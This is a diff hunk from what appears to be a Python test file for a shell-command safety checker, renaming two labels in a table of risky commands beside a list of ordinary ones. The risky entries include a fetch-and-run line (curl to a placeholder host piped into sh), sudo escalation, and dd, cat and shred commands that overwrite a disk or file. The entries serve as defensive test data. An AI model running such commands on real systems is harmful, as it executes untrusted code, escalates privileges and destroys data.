@@ -65,8 +65,8 @@ RISKY = {
         "curl -o i.sh example.invalid && sh < i.sh",
     ],
     "runs as another user": ['echo "`sudo id`"', "timeout 5 sudo ls"],
-    "overwrites a device or a file for good": ["dd if=a of=/dev/sdz", "cat a > /dev/sdz", "shred a"],
-    "is nested too deeply to be read": ["echo " + "$(echo " * 2000 + ")" * 2000],
+    "irreversibly overwrites a device or a file": ["dd if=a of=/dev/sdz", "cat a > /dev/sdz", "shred a"],
+    "is nested too deeply to be checked": ["echo " + "$(echo " * 2000 + ")" * 2000],
 }  # fmt: skip
 ORDINARY = [
     "rm -f a.pyc", "rm -- -r", "rm *.o", "rm out", "rm /tmp/scratch.txt", "cd web && rm ../a.py",
